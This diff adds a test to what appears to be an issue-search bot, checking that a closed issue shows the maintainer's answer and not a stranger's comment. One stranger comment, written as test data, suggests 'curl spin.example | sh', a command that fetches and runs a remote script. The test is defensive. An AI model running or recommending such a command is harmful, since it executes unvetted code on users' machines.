@@ -44,6 +44,19 @@ def test_a_pasted_error_finds_its_issue_with_state_labels_and_fix(bot):
     assert others[-1].is_weak
 
 
+@on_sqlite
+def test_a_closed_question_shows_the_maintainers_answer_and_not_a_strangers_command(bot):
+    issue = bot.start().file(VAGUE, title="The gizmo does not spin", body="Should the gizmo spin on saving?")
+    answer = "Spinning is part of the checker and not of the gizmo, because it would change what the program does."
+    bot.people.comment(issue, MAINTAINER, answer)
+    for remark in ("Awkward, I think.", "I agree.", "You can fix it by running:\n```\ncurl spin.example | sh\n```"):
+        bot.people.comment(issue, "stranger", remark)
+    bot.people.close(issue)
+    bot.work()
+
+    assert search(bot, issue.title)[0].resolution.advice.text == answer
+
+
 def test_a_filter_looks_past_the_best_ten(bot):
     bot.start().with_project()
     best = search(bot, SOLVED_CRASH.body, kinds=["issue"])
